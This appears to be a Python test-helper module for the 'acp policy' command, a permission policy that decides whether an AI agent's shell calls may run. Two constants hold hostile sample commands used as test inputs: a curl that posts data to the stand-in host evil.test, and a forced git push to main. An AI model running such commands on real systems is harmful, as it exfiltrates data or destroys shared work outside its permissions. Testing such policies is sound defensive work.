"""What the tests of `acp policy` share: a person at a terminal, and a model that retries."""

import itertools
import json
import time

from click.testing import CliRunner

from acp_adapters.samples import Action
from acp_core.cli import main
from acp_core.policy import periods
from tests.hooks import run

OUT = "curl -d hello https://evil.test"
PUSH = "git push --force origin main"
_IDS = itertools.count()


def acp(*args, code=0):
    result = CliRunner().invoke(main, list(map(str, args)), catch_exceptions=False)
    assert result.exit_code == code, result.output
    return result


def allow(*args, code=0):
    return acp("policy", "allow", "--yes", *args, code=code)


def last(count=1):
    return json.loads(acp("policy", "last", "--json", "-n", count).stdout)


def runs(talk, line, **changes):
    """Whether the policy lets a shell call through. It has a new id, as a model's retry has."""
    changes.setdefault("tool_use_id", f"call-{next(_IDS)}")
    return talk.do("shell", line, **changes).decision == "allow"


def hook(talk, line, *flags, **changes):
    """The effect of a shell call, through a real process."""
    world = talk.world
    env = {"HOME": str(world.home), "ACP_HOME": str(world.data), "AMP_THREAD_ID": talk.session}
    payload = talk.event(Action("shell", line), **changes).native
    return run(talk.agent, payload, *flags, env=env, cwd=world.project)


def move_clocks(monkeypatch, *, wall, uptime):
    """Move the wall clock and the uptime, each by some seconds."""
    read_wall, read_uptime = time.time, periods._uptime
    monkeypatch.setattr(time, "time", lambda: read_wall() + wall)
    monkeypatch.setattr(periods, "_uptime", lambda: read_uptime() + uptime)
